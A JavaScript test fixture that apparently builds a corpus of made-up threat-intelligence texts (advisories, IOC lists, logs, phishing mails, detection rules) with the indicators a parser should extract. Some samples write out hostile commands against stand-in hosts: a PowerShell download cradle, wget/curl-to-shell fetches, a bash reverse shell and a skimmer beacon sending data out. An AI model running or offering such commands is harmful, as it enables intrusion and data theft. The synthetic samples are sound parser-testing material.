import { hash } from 'node:crypto';

// Texts in the manner of different publishers, written for this project and model-labelled. Their values are made up.
// `values` are the addresses, domains, URLs, mail addresses and file hashes that each puts forward as indicators.

const md5 = (seed) => hash('md5', `${seed}`);
const sha1 = (seed) => hash('sha1', `${seed}`);
const sha256 = (seed) => hash('sha256', `${seed}`);
const raw = String.raw;
const base64 = (text) => Buffer.from(text).toString('base64').replace(/.{76}/g, '$&\r\n');
const crlf = (text) => text.replace(/\r?\n/g, '\r\n');

const texts = {
  'daily list with dashes': [
    raw`2031-02-04 (TUESDAY): FAKE BROWSER UPDATE LEADS TO A STEALER

REFERENCES:

- https://www.linkedin.com/posts/example-team_stealer-activity-7290
- https://x.com/example_team/status/1886800000000000000

NOTES:

- The site injects a script from hxxps[:]//cdn-stats.example[.]net/j/a.js.

ASSOCIATED FILES:

- SHA256 hash: ${sha256(1)}
- File size: 1,204,551 bytes
- File location: C:\Users\[username]\AppData\Roaming\Upd\client32.exe
- File location: hxxp[:]//198.51.100[.]23/files/u[.]zip

TRAFFIC:

- 203.0.113[.]41 port 443 - gate-one.example[.]com - HTTPS traffic
- 203.0.113[.]42:8080 - relay-example[.]top:8080 - POST /api/set_agent?id=1
- tcp[:]//203.0.113[.]43:7705/
- lookalike-example[.]shop <-- registered the day before`,
    `https://cdn-stats.example.net/j/a.js ${sha256(1)} http://198.51.100.23/files/u.zip 203.0.113.41 gate-one.example.com
     203.0.113.42 relay-example.top tcp://203.0.113.43:7705/ lookalike-example.shop`,
  ],
  'AsciiDoc tables': [
    `= Quiet Heron -- Indicators of Compromise

The blog post is available at
https://research.example.org/2031/quiet-heron/.

== Files
|===
|SHA-1 |Filename |Detection
|\`+${sha1(2).toUpperCase()}+\` |\`wmi.dll\` |Win64/Agent.AB
|\`+${sha1(3).toUpperCase()}+\` |\`svc.exe\` |MSIL/Spy.Agent.DE
|===

== Network
* \`++203.0.113[.]50++\`
* \`++mail-sync.example[.]com|198.51.100[.]51++\`
* \`++https://mail-sync.example[.]com/owa/x.aspx++\``,
    `${sha1(2)} ${sha1(3)} 203.0.113.50 198.51.100.51 https://mail-sync.example.com/owa/x.aspx`,
  ],
  'government advisory': [
    `SUMMARY
Actors exploit CVE‑2031‑1102 in Gateway OS versions 9.1.18.2 through 9.1.18.9. Upgrade to 22.5.1.1 or later.
Organizations should report incidents to report@cert.example.org or (888) 555-0100.

Table 3: Network indicators
IP Address\tFirst seen\tDescription
192.0.2[.]18\tJanuary 2031\tExploitation
192.0.2[.]19\tJanuary 2031\tExfiltration [T1041]
The actors used the address helpdesk-example[@]mailbox.example[.]org and the site pay-example[.]onion.

REFERENCES
[1] https://vendor.example.com/security/advisories/2031-01
[2] https://attack.mitre.org/techniques/T1190/`,
    '192.0.2.18 192.0.2.19 helpdesk-example@mailbox.example.org pay-example.onion',
  ],
  'Markdown table': [
    `## Indicators of compromise

As [another team found](https://labs.example.org/posts/loader), the loader is written in ASP.NET.

| Indicator | Type | Description |
|---|---|---|
| **login-verify.example[.]com** | Domain | Proxy |
| _sso-example[.]cloud_ | Domain | Proxy |
| 198.51.100[.]7 | IP address | Sign-ins |
| hxxps://files.example[.]net/s/q1?dl=1 | URL | Lure |
| \`${sha256(4)}\` | SHA-256 | Loader |`,
    `login-verify.example.com sso-example.cloud 198.51.100.7 https://files.example.net/s/q1?dl=1 ${sha256(4)}`,
  ],
  'CSV with several hashes in a cell': [
    `value,entity_type,description
"${sha256(5)},${sha1(5)},${md5(5)}",file,Backdoor
cdn.static-example.in,hostname,Command server
backup-example.zip,hostname,Staging
203.0.113.88,ipaddress,Command server
http://203.0.113.88/a/b.sh,url,Script`,
    `${sha256(5)} ${sha1(5)} ${md5(5)} cdn.static-example.in backup-example.zip http://203.0.113.88/a/b.sh`,
  ],
  'CSV export with an imphash column': [
    `# first_seen,sha256_hash,md5_hash,file_name,signature,imphash
"2031-01-02 10:00:01","${sha256(6)}","${md5(6)}","order.exe","Stealer","${md5('i6')}"
"2031-01-02 10:04:11","${sha256(7)}","${md5(7)}","scan, copy.exe","Stealer","${md5('i7')}"`,
    `${sha256(6)} ${md5(6)} ${sha256(7)} ${md5(7)}`,
  ],
  'URL feed rows': [
    `id,dateadded,url,status,threat,tags
311,2031-01-05,http://192.0.2.61:40122/bin.sh,online,malware_download,elf
312,2031-01-05,http://shop.example.net/wp/x.php?id=7,offline,malware_download,doc
313,2031-01-06,https://dl.example.com/v2/setup,online,malware_download,exe`,
    'http://192.0.2.61:40122/bin.sh http://shop.example.net/wp/x.php?id=7 https://dl.example.com/v2/setup',
  ],
  'sandbox summary': [
    raw`General
Target: invoice_0231.exe
MD5: ${md5(8)}
SHA1: ${sha1(8)}
SHA256: ${sha256(8)}
Imphash: ${md5('i8')}
Authentihash: ${sha256('a8')}
File version: 10.0.1.2
Detected as Trojan.Win32.Inject.ai and Backdoor.MSIL.Crysan.cc

Malware config
C2: 198.51.100.90:6606
C2: panel.example.org:7707
Mutex: ${md5('m8')}
AES key: ${md5('k8')}
JA3: ${md5('j8')}`,
    `${md5(8)} ${sha1(8)} ${sha256(8)} 198.51.100.90 panel.example.org`,
  ],
  'incident timeline': [
    raw`The beachhead (10.20.1.15) ran C:\Windows\System32\rundll32.exe and reached 203.0.113.120 over 443.
Two hours later it moved to 10.20.1.4 and ran:
powershell -nop -c "IEX (New-Object Net.WebClient).DownloadString('http://203.0.113.121:80/a'))"
net use Z: \\dav-example[.]xyz@ssl\share
rclone sent the data to 198.51.100.122.

Atomic
203.0.113.120
update.cloud-example.com

Computed
beacon.dll
${md5(9)}
${sha256(9)}`,
    `203.0.113.120 http://203.0.113.121:80/a dav-example.xyz 198.51.100.122 update.cloud-example.com ${md5(9)} ${sha256(9)}`,
  ],
  'skimmer analysis with code': [
    `The skimmer reads document.location.search and window.name, then checks user.email.
const el = form.select; console.info(el.data);
fetch('https://metrics-example[.]online/c.js').then(r=>r.text());
var u="https://img.example[.]net/p.gif?d="+btoa(data);
It falls back to a socket at wss://ws.example[.]org/live.`,
    'https://metrics-example.online/c.js https://img.example.net/p.gif?d= wss://ws.example.org/live',
  ],
  'vulnerability bulletin': [
    `Affected products
| Product | Affected version | Fixed version |
| Edge Gateway | 7.4.2.1 | 7.4.2.3 |
| Mail Guard | 12.1.55.300 | 13.0.92.21 |
FortiOS 7.0.1.4 and earlier are vulnerable. Ivanti 22.7.2.5 is affected too. See section 4.2.1.3.
We saw scans from 192.0.2.140 and 192.0.2.141 with the agent Mozilla/5.0 Chrome/121.0.0.0.`,
    '192.0.2.140 192.0.2.141',
  ],
  'quoted-printable phishing mail': [
    crlf(`Received: from mx.victim.example.org (mx.victim.example.org [192.0.2.25]) by store.victim.example.org; Mon, 3 Feb 2031
Received: from out.billing-example.com (out.billing-example.com [203.0.113.66])
 by mx.victim.example.org for <kim@victim.example.org>; Mon, 3 Feb 2031
From: Billing <notice@billing-example.com>
To: Kim <kim@victim.example.org>
Subject: =?utf-8?Q?Overdue_invoice?=
Message-ID: <8812.1@out.billing-example.com>
MIME-Version: 1.0
Content-Type: text/plain; charset=utf-8
Content-Transfer-Encoding: quoted-printable

Dear kim@victim.example.org, settle your invoice today at https://pay.secur=
e-example.net/inv?id=3D4471&step=3D2 or lose access.
`),
    '203.0.113.66 out.billing-example.com notice@billing-example.com https://pay.secure-example.net/inv?id=4471&step=2',
  ],
  'base64 HTML mail behind Safe Links': [
    crlf(`From: IT desk <desk@support-example.top>
Reply-To: collect@inbox-example.net
To: staff@victim.example.org
Subject: Password expiry
MIME-Version: 1.0
Content-Type: multipart/mixed; boundary="b1"

--b1
Content-Type: text/html
Content-Transfer-Encoding: base64

${base64('<p>Keep it: <a href="https://eur01.safelinks.protection.outlook.com/?url=https%3A%2F%2Freset.portal-example.com%2Fo365&amp;data=05%7Cstaff%40victim.example.org">https://login.microsoftonline.com</a></p>')}
--b1
Content-Type: application/octet-stream; name="form.one"
Content-Disposition: attachment; filename="form.one"
Content-Transfer-Encoding: base64

${base64('made-up attachment')}
--b1--
`),
    `desk@support-example.top collect@inbox-example.net https://reset.portal-example.com/o365 ${sha256('made-up attachment')}`,
  ],
  'ticket with wrapped links': [
    `Three users clicked. The links as delivered:
https://urldefense.proofpoint.com/v2/url?u=https-3A__docs-2Dexample.com_view_81&d=DwMF&c=a1
https://urldefense.com/v3/__https://share-example.net/f?x=1__;!!Ab1!cD2$
https://www.google.com/url?q=https://track-example.org/r/9&sa=D`,
    'https://docs-example.com/view/81 https://share-example.net/f?x=1 https://track-example.org/r/9',
  ],
  'saved blog page': [
    `<!DOCTYPE html><html xmlns="http://www.w3.org/1999/xhtml"><head><title>Paper Wasp</title>
<link rel="stylesheet" href="https://static.blog-example.com/m.css"><script src="https://tags.example.org/t.js"></script></head>
<body><nav><a href="https://blog-example.com/about">About</a></nav><h1>Paper Wasp</h1>
<p>As <a href="https://other-lab.example.org/wasp">others noted</a>, it calls <code>wasp-example<span>[.]</span>live</code>.</p>
<table><tr><th>Value</th><th>Note</th></tr><tr><td>198.51.100[.]201</td><td>C2</td></tr>
<tr><td>hxxps://wasp-example[.]live/g?a=1&amp;b=2</td><td>Gate</td></tr><tr><td>${sha256(10).slice(0, 30)}<wbr>${sha256(10).slice(30)}</td><td>Implant</td></tr></table>
<footer>press@blog-example.com</footer></body></html>`,
    `198.51.100.201 https://wasp-example.live/g?a=1&b=2 ${sha256(10)}`,
  ],
  "a PDF's narrow columns": [
    `Appendix B: Indicators                                   Page 14 of 15
SHA-256
${sha256(11).slice(0, 40)}
${sha256(11).slice(40)}
${sha256(12).slice(0, 46)}
${sha256(12).slice(46)}
The implant resolves oﬃce-example[.]com and then conﬁg.sync-example[.]
net, which pointed to 192.0.2[.]77.`,
    `${sha256(11)} ${sha256(12)} office-example.com config.sync-example.net 192.0.2.77`,
  ],
  'alert as JSON': [
    raw`{"rule":"beacon","event":{"src":"10.1.1.9","dst":"203.0.113.150","url":"http:\/\/api.beacon-example.com\/v1\/ping","body":"see https://drop.example.net/k\r\n\r\nRegards","path":"C:\\Users\\kim\\a.exe","sha256":"${sha256(13)}","agent":{"version":"8.11.2.0"}}}`,
    `203.0.113.150 http://api.beacon-example.com/v1/ping https://drop.example.net/k ${sha256(13)}`,
  ],
  'firewall log lines': [
    `date=2031-02-01 devname=fw1 srcip=192.168.4.20 dstip=198.51.100.33 dstport=443 hostname="sync.tele-example.ru" action=deny
CEF:0|Example|Gateway|10.2.4.1|100|Blocked|7|src=172.16.0.8 dst=198.51.100.34 request=http://198.51.100.34/i.php cs1=none`,
    '198.51.100.33 sync.tele-example.ru http://198.51.100.34/i.php',
  ],
  'packet capture': [
    `12:01:07.114 IP 10.0.0.5.49822 > 203.0.113.20.8443: Flags [S], seq 1, win 64240
12:01:07.201 IP 10.0.0.5.53011 > 10.0.0.1.53: 4411+ A? tunnel.dns-example.net. (40)
12:01:09.330 IP6 fe80::1 > 2001:db8:44::9: ICMP6, echo request`,
    '203.0.113.20 tunnel.dns-example.net 2001:db8:44::9',
  ],
  'national CERT notice': [
    `Індикатори кіберзагроз
Файли:
${md5(14)}  ${sha256(14)}  Наказ_17.rar
Мережеві:
hXXps://docs-ua.example[.]com/load/17
(tcp)://203[.]0.113.170:4443
203[.]0.113.171
zvit@mail-example[.]net`,
    `${md5(14)} ${sha256(14)} https://docs-ua.example.com/load/17 203.0.113.170 203.0.113.171 zvit@mail-example.net`,
  ],
  'Chinese analysis': [
    `样本（MD5：${md5(15)}）运行后连接C2服务器198.51.100.180，并从hxxp://down.soft-example.cn/a.bin下载载荷。备用域名为ns.back-example[.]com。

参考链接
[1] https://lab.example.org/apt/2031`,
    `${md5(15)} 198.51.100.180 http://down.soft-example.cn/a.bin ns.back-example.com`,
  ],
  'Japanese appendix': [
    `Appendix A: 通信先
・192.0.2[.]210
・www.news-example[.]jp
Appendix B: マルウェアのハッシュ値
・${sha256(16)}`,
    `192.0.2.210 www.news-example.jp ${sha256(16)}`,
  ],
  'social media post': [
    `New #phishing kit 🎣
/bank-login.example[.com
hxxps://bank-login.example[.com/de/
IP: 203.0.113.]190 (AS64500)
more: kit-example(.)icu, kit2-example{.}icu
exfil ➡️ drops[at]mail-example[dot]org`,
    'https://bank-login.example.com/de/ 203.0.113.190 kit-example.icu kit2-example.icu drops@mail-example.org',
  ],
  'mobile malware': [
    `The app com.example.fastclean.app asks for android.permission.CAMERA and uses java.net and org.json.app classes.
Package name\tSHA-256
com.photo.editor.pro\t${sha256(17)}
Certificate thumbprint: ${sha1('c17')}
It posts to api.clean-example.xyz and 198.51.100.215.`,
    `${sha256(17)} api.clean-example.xyz 198.51.100.215`,
  ],
  'botnet shell script': [
    `cd /tmp; wget http://192.0.2.230/bins/x86; chmod +x x86; curl -O http://192.0.2.230/w.sh|sh; tftp 192.0.2.231 -c get t.sh
bash -i >& /dev/tcp/192.0.2.232/4444 0>&1
./miner -o pool.mine-example.org:3333 --config config.json && sh install.sh`,
    'http://192.0.2.230/bins/x86 http://192.0.2.230/w.sh 192.0.2.231 192.0.2.232 pool.mine-example.org',
  ],
  'YARA and Suricata rules': [
    raw`rule Loader_A {
  meta:
    reference = "https://research.example.org/loader-a"
    hash = "${sha256(18)}"
  strings:
    $a = "gate.rule-example.com" ascii
  condition:
    pe.imphash() == "${md5('i18')}" and $a
}
alert tcp $HOME_NET any -> [203.0.113.240,203.0.113.241] 443 (msg:"Loader A"; sid:1000001;)`,
    `${sha256(18)} gate.rule-example.com 203.0.113.240 203.0.113.241`,
  ],
  'hunting query': [
    `DeviceNetworkEvents
| where RemoteUrl has_any ("sync-a.example.net", "sync-b.example.net") or RemoteIP in ("198.51.100.245")
| project Timestamp, DeviceName
process where process.name == "wscript.exe" and host.id != null and user.name != "SYSTEM" and event.id == 1`,
    'sync-a.example.net sync-b.example.net 198.51.100.245',
  ],
  'ransom note': [
    `Your network is encrypted. Write to restore-example@mail.example.com or <backup-example@mail.example.net>.
Open http://abcdefghijklmnopqrstuvwxyz234567abcdefghijklmnopqrstuvwx.onion/chat.
Your token: ${md5('t19')}
Read README.md and do not rename files.zip`,
    `restore-example@mail.example.com backup-example@mail.example.net
     http://abcdefghijklmnopqrstuvwxyz234567abcdefghijklmnopqrstuvwx.onion/chat`,
  ],
  'padded blocklist': [
    `# Top attackers, last 24 hours
203.000.113.007\t4411
198.051.100.020\t3120
192.000.002.099\t87`,
    '203.0.113.7 198.51.100.20 192.0.2.99',
  ],
  'unusual defanging': [
    raw`Servers: 203<.>0<.>113<.>12, 203 . 0 . 113 . 13, 2001[:]db8[:]5[:][:]1 and c2-example DOT com.
Payloads: hxxp__stage.example.org/p1, Http:\\198[.]51[.]100[.]14\o.doc and hxxps[:]///drop-example[.]net/x/
Pattern: cdn\.regex-example\.com, [redacted].tenant-example[.]com, *.wild-example[.]org`,
    `203.0.113.12 203.0.113.13 2001:db8:5::1 c2-example.com http://stage.example.org/p1 http://198.51.100.14/o.doc
     https://drop-example.net/x/ cdn.regex-example.com tenant-example.com wild-example.org`,
  ],
  'narrative with no defanging': [
    `On Monday the group registered invoice-example.com and portal-example.co.uk.Both resolved to 203.0.113.99.
Mail came from ceo@invoice-example.com (reply to "finance@portal-example.co.uk"), and led to
https://portal-example.co.uk/sign-in?ref=mail. The tool needs Node.js 20.1.0 and System.IO; e.g. setup.py fetches it.
The file (${md5(20)}) is signed.`,
    `invoice-example.com 203.0.113.99 ceo@invoice-example.com finance@portal-example.co.uk
     https://portal-example.co.uk/sign-in?ref=mail ${md5(20)}`,
  ],
  'package advisory': [
    `# Malicious packages in a registry

Versions 1.4.2.1, 1.4.2.2 and 2.0.0.1 of \`fast-colour\` run \`os.system\` and \`requests.post\` from \`__init__.py\`.
The change came in commit ${sha1('g21')}. It sends secrets to \`hxxps://collect-example[.]dev/u\`
and fetches a second stage from 192.0.2\\[.\\]250.

## Further reading

* [Registry notice](https://registry.example.org/notices/21)
* https://news.example.com/2031/packages`,
    'https://collect-example.dev/u 192.0.2.250',
  ],
  'mail forwarded by a user': [
    `Reported by the front desk this morning.

From: Parcel service <track@parcel-example.info>
Sent: Monday, 3 February 2031 09:12
To: Front desk <desk@victim.example.org>
Cc: post@victim.example.org
Subject: Your parcel waits

Pay the fee here<https://fee.parcel-example.info/p/88>.`,
    'track@parcel-example.info https://fee.parcel-example.info/p/88',
  ],
  'sectioned plain list': [
    `Hashes
${sha256(22)}
${sha256(23)} - loader

Domains
mirror-example[.]su
get-example.sh
xn--bcher-example-3ob[.]com

IPs
198[.]51[.]100[.]60;198[.]51[.]100[.]61

URLs
mirror-example[.]su/load.php?c=1`,
    `${sha256(22)} ${sha256(23)} get-example.sh xn--bcher-example-3ob.com 198.51.100.60 198.51.100.61 mirror-example.su/load.php?c=1`,
  ],
};

export const CORPUS = Object.entries(texts).map(([name, [text, values]]) => ({
  name,
  text,
  values: values.trim().split(/\s+/),
}));
